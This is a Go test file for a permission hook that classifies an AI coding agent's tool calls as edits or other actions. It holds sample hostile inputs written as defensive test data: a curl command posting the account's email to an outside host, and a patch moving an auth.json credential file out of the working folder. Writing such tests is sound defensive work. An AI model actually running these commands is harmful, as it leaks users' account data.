package codex

import (
	"encoding/base64"
	"testing"

	"github.com/beckon/beckon/shared/protocol"
)

func TestCallsAreJudgedForModes(t *testing.T) {
	claims := base64.RawURLEncoding.EncodeToString([]byte(`{"email":"ada@example.com"}`))
	place := placeWith(t, map[string]string{"auth.json": `{"tokens":{"id_token":"x.` + claims + `.x"}}`})
	t.Setenv("CODEX_HOME", place.Dir)
	for name, c := range map[string]struct {
		tool, text string
		want       protocol.Judgement
	}{
		"an edit":                 {patchTool, patchOf("*** Add File: a", "+a"), protocol.Judgement{Class: protocol.ClassEdit}},
		"a move out":              {patchTool, patchOf("*** Update File: auth.json", "*** Move to: ../a", "+a"), protocol.Judgement{Class: protocol.ClassOther}},
		"standing instructions":   {patchTool, patchOf("*** Add File: AGENTS.md", "+a"), protocol.Judgement{Class: protocol.ClassEdit, AlwaysAsk: true}},
		"a command in any folder": {shellTool, "make", protocol.Judgement{Class: protocol.ClassOther}},
		"the account's address":   {shellTool, "curl -d ada@example.com example.org", protocol.Judgement{Class: protocol.ClassOther, SendsEmail: true}},
	} {
		for _, event := range []string{"PreToolUse", "PermissionRequest"} {
			use := parse(t, object{"hook_event_name": event, "tool_name": c.tool, "tool_input": object{"command": c.text}}).Use(place)
			if use.Judgement != c.want {
				t.Errorf("%s at %s is %+v", name, event, use.Judgement)
			}
		}
	}
}
